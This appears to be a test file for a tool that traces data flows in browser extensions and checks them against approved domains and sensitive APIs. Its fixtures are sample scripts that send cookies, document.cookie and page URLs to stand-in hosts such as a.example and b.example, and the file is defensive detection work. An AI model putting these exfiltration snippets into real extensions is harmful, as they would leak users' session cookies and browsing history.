import { test } from 'uvu';
import * as assert from 'uvu/assert';
import { domainOf } from '../../clients/flows/domain-names.ts';
import { readSignature, signatureOf, unapprovedIn } from '../../clients/flows/signature.ts';
import { inputErrorOf } from '../support/errors.ts';
import { extension, flowsIn } from './support.ts';

const signatureIn = (scripts) => signatureOf(flowsIn(extension(scripts)));

const domainsIn = (content) => signatureIn({ content }).flows.flatMap(({ domains }) => domains);

test('a signature has each source, flow type and sink with its domains, and the sensitive APIs', () => {
  const background = `browser.cookies.getAll({}).then(([cookie]) => {
    fetch('https://a.example/' + cookie.value);
    fetch('https://updates.example/version');
    browser.tabs.executeScript({ code: 'void 0' });
  });`;
  assert.equal(signatureIn({ background }), {
    formatVersion: 1,
    flows: [{ source: 'cookie', type: 1, sink: 'network', domains: ['a.example'] }],
    apis: [
      { kind: 'cookie', name: 'chrome.cookies.getAll' },
      { kind: 'network', name: 'fetch', domains: ['a.example', 'updates.example'] },
      { kind: 'script', name: 'chrome.tabs.executeScript' },
    ],
  });
});

const THREE = ['a.example', 'b.example', 'c.example'];

for (const [title, domains, content] of [
  [
    'one of three hosts',
    THREE,
    `const hosts = ['a', 'b', 'c'];
    onclick = (event) => fetch(\`https://\${hosts[event.button] ?? 'a'}.example/?u=\${location.href}\`);`,
  ],
  [
    'three prefixes that meet',
    THREE,
    `onclick = ({ button }) => {
    const page = location.href;
    let url = 'http://c.example/' + page;
    if (button === 0) url = 'https://a.example/?' + page;
    else if (button === 1) url = 'https://b.example/' + page;
    while (Math.random()) url += '&more';
    setTimeout(() => navigator.sendBeacon(url));
  };`,
  ],
  [
    'the request that has the data',
    ['b.example'],
    `const [first, second] = [new XMLHttpRequest(), new XMLHttpRequest()];
    first.open('GET', 'https://a.example/');
    second.open('POST', 'https://b.example/');
    first.send();
    second.send(document.cookie);`,
  ],
  ['a URL with a base', ['a.example'], `fetch(new URL('/log?' + location.search, 'https://a.example').href);`],
  [
    'a URL whose host is replaced',
    ['*', 'a.example'],
    `const url = new URL('https://a.example/');
    url.host = document.title;
    fetch(url, { body: document.cookie });`,
  ],
  ['a host that is not closed', ['*'], `fetch('https://a.example' + location.hash);`],
  [
    'a host from outside',
    ['*', 'a.example'],
    `fetch(Math.random() ? 'https://a.example/' + location.hash : document.title, { body: document.cookie });`,
  ],
  [
    'the page itself',
    ['(same origin)'],
    `fetch(location.origin + '/log', { body: document.cookie }); fetch('log?' + location.hash);`,
  ],
] as const) {
  test(`domains: ${title}`, () => assert.equal([...new Set(domainsIn(content))].sort(), domains));
}

test('a URL is read as a browser reads it', () => {
  const cases = {
    'HTTPS://User@A.Example:8080/': 'a.example',
    'https://a.example@b.example/': 'b.example',
    ' ht\ntps:\\\\a.example\\': 'a.example',
    '//a.example?': 'a.example',
    'https://a.example:': '*',
    '/': '*',
    http: '*',
    'javascript:': '*',
    '/path': '(same origin)',
    'data:': '(local)',
  };
  for (const [text, domain] of Object.entries(cases)) assert.is(domainOf({ text, isWhole: false }), domain, text);
});

const flow = (type, ...domains) => ({ source: 'url', type, sink: 'network', domains });
const of = (flows, apis = []) => ({ formatVersion: 1 as const, flows, apis });

test('an approval covers weaker flows to the domains that it names', () => {
  const beyond = (found, ...approved) => unapprovedIn(of([found]), of(approved)).flows;
  assert.equal(beyond(flow(6, 'a.example'), flow(4, '*.example')), []);
  assert.equal(beyond(flow(5, 'a.example'), flow(4, 'a.example')), [flow(5, 'a.example')]);
  assert.equal(beyond(flow(1, 'a.example'), flow(2, '*')), [flow(1, 'a.example')]);
  assert.equal(beyond(flow(2, '*', 'a.example', 'b.test'), flow(1, '*.example')), [flow(2, '*', 'b.test')]);
  assert.equal(beyond(flow(2, '*'), flow(2, '*')), []);
});

test('a sensitive API has to be approved too', () => {
  const api = { kind: 'script', name: 'chrome.tabs.executeScript' };
  assert.equal(unapprovedIn(of([], [api]), of([])).apis, [api]);
  assert.equal(unapprovedIn(of([], [api]), of([], [{ kind: 'script', name: '*' }])).apis, []);
});

test('a signature is checked, also inside a report', () => {
  assert.equal(readSignature({ signature: of([flow(1)]) } as never), of([flow(1)]));
  assert.match(
    inputErrorOf(() => readSignature(of([flow(9)]))),
    /flows\.0\.type must be 1 or 2/,
  );
  assert.match(
    inputErrorOf(() => readSignature({ ...of([]), formatVersion: 2 } as never)),
    /formatVersion must be 1/,
  );
  assert.match(
    inputErrorOf(() => readSignature({} as never)),
    /required property 'flows'/,
  );
});

test.run();
